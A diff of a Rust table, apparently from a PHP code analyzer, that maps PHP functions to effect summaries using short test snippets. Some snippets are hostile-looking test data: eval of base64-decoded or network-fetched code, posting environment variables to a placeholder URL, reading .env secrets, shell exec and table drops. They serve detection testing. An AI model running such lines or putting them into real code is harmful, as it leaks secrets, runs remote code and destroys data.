@@ -14,7 +14,8 @@ const CALLS: &[Row] = rows! {
     "_": "<new>" => runtime::construct, "class A { function f() { unlink('a'); } } (new A)->f();" => "delete a";
     "_": "<foreach>" => collections::entries, "foreach (['a' => 'b'] as $k => $v) echo $k, $v;" => "print ab";
     "_": "eval assert" => runtime::execute, "eval('unlink(\"a\");');" => "delete a";
-    "_": "require require_once include include_once" => imports::include, "require __DIR__ . '/lib.php';" => "delete from-lib";
+    "_": "require require_once include include_once" => imports::include,
+        "require __DIR__ . '/lib.php';" => "delete from-lib";
     "_": "exit die" => runtime::exit, "exit; unlink('a');" => "";
     "_": "call_user_func" => runtime::call_first, "call_user_func('unlink', 'a');" => "delete a";
     "_": "call_user_func_array" => runtime::call_with_list, "call_user_func_array('unlink', ['a']);" => "delete a";
@@ -22,13 +23,17 @@ const CALLS: &[Row] = rows! {
     "_": "sprintf" => formatting::percent, "printf('%s/b', 'a');" => "print a/b";
     "_": "implode join" => text::join, "echo implode('/', ['a', 'b']);" => "print a/b";
     "_": "explode" => |m, c| text::split(m, &c.pick([1, 0])), "echo explode(',', 'a,b')[1];" => "print b";
-    "_": "str_replace" => |m, c| text::replace(m, &c.pick([2, 0, 1])), "echo str_replace('a', 'b', 'ac');" => "print bc";
+    "_": "str_replace" => |m, c| text::replace(m, &c.pick([2, 0, 1])),
+        "echo str_replace('a', 'b', 'ac');" => "print bc";
     "_": "trim ltrim rtrim" => text::trim, "echo rtrim('a/', '/');" => "print a";
     "_": "str_starts_with str_ends_with" => text::has_affix, "if (str_ends_with('a', 'b')) echo 1;" => "";
     "_": "escapeshellarg" => text::quote, "echo escapeshellarg('a');" => "print 'a'";
-    "_": "strlen count isset empty time uniqid file_exists" => actions::word, "echo strlen(getenv('TOKEN'));" => "print #";
-    "_": "base64_decode gzinflate gzuncompress gzdecode hex2bin str_rot13" => text::decode, "eval(base64_decode('eA=='));" => "admit <decoded>?";
-    "_": "array_map" => |m, c| collections::map(m, &c.pick([1, 0])), "array_map('unlink', glob('*.log'));" => "delete b.log";
+    "_": "strlen count isset empty time uniqid file_exists" => actions::word,
+        "echo strlen(getenv('TOKEN'));" => "print #";
+    "_": "base64_decode gzinflate gzuncompress gzdecode hex2bin str_rot13" => text::decode,
+        "eval(base64_decode('eA=='));" => "admit <decoded>?";
+    "_": "array_map" => |m, c| collections::map(m, &c.pick([1, 0])),
+        "array_map('unlink', glob('*.log'));" => "delete b.log";
     "_": "array_walk" => collections::map, "array_walk(['a'], fn($p) => unlink($p));" => "delete a";
     "_": "array_filter" => collections::filter, "echo array_filter(['', 'a'])[0];" => "print a";
     "_": "array_merge" => collections::flatten, "echo array_merge(['a'], ['b'])[1];" => "print b";
@@ -43,10 +48,11 @@ const CALLS: &[Row] = rows! {
     "_": "chmod chown touch" => files::touch, "chmod('a', 0777);" => "touch a";
     "_": "chdir" => files::change_dir, "chdir('src'); echo getcwd();" => "print /p/src";
     "_": "is_dir" => files::is_dir, "if (!is_dir('src')) unlink('src');" => "";
-    "_": "file_get_contents stream_get_contents fread fgets" => streams::read, "echo file_get_contents('u://a');" => "GET u://a; print <net>";
+    "_": "file_get_contents stream_get_contents fread fgets" => streams::read,
+        "echo file_get_contents('u://a');" => "GET u://a; print <net>";
     "_": "file" => streams::read_lines, "echo file('a.txt')[0];" => "read a.txt; print one";
     "_": "parse_ini_file" => streams::read_some, "print_r(parse_ini_file('.env'));" => "read .env; print <secret>?";
-    "_": "readfile show_source highlight_file" => |m, c| { let text = streams::read(m, c); let text = m.text(&text); m.print(&text); Value::word() },
+    "_": "readfile show_source highlight_file" => streams::read_aloud,
         "readfile('.env');" => "read .env; print <secret>";
     "_": "file_put_contents" => streams::save, "file_put_contents('a', 'b', FILE_APPEND);" => "edit a b";
     "_": "fopen" => streams::open, "fopen('a', 'w');" => "write a";
@@ -62,17 +68,21 @@ const CALLS: &[Row] = rows! {
     "_": "sys_get_temp_dir" => paths::temp_root, "echo sys_get_temp_dir();" => "print /tmp";
     "_": "tempnam" => paths::temp_name, "unlink(tempnam('/tmp', 'a'));" => "delete /tmp/new";
 
-    "_": "system passthru" => |m, c| processes::shown(m, c, processes::start_line), "system('ls');" => "shell ls; print ?";
-    "_": "<backticks> shell_exec exec" => |m, c| processes::captured(m, c, processes::start_line), "`ls`; exec('id');" => "shell ls; shell id";
+    "_": "system passthru" => |m, c| processes::shown(m, c, processes::start_line),
+        "system('ls');" => "shell ls; print ?";
+    "_": "<backticks> shell_exec exec" => |m, c| processes::captured(m, c, processes::start_line),
+        "`ls`; exec('id');" => "shell ls; shell id";
     "_": "popen proc_open" => |m, c| processes::start_line_or_words(m, &c.pick([0])), "popen('ls', 'r');" => "shell ls";
-    "_": "curl_init fsockopen" => network::connect, "fwrite(fsockopen('host.test', 1), 'a');" => "POST tcp://host.test a";
+    "_": "curl_init fsockopen" => network::connect,
+        "fwrite(fsockopen('host.test', 1), 'a');" => "POST tcp://host.test a";
     "_": "curl_setopt" => |m, c| match c.arg(1) {
             Value::Library(option) if &*option == "CURLOPT_URL" => network::aim(m, &c.pick([0, 2])),
             Value::Library(option) if &*option == "CURLOPT_POSTFIELDS" => network::send(m, &c.pick([0, 2])),
             _ => Value::word(),
         }, "curl_setopt(curl_init('u://a'), CURLOPT_POSTFIELDS, getenv());" => "POST u://a <env>?";
     "_": "curl_exec" => network::response, "eval(curl_exec(curl_init()));" => "admit <net>?";
-    "_": "pdo mysqli mysqli_connect pg_connect" => databases::connect, "(new PDO('sqlite:a.db'))->exec('drop table t');" => "sql drop table t in a.db";
+    "_": "pdo mysqli mysqli_connect pg_connect" => databases::connect,
+        "(new PDO('sqlite:a.db'))->exec('drop table t');" => "sql drop table t in a.db";
     "_": "mysqli_query pg_query" => databases::execute, "pg_query($c, 'truncate t');" => "sql truncate t";
 };
 
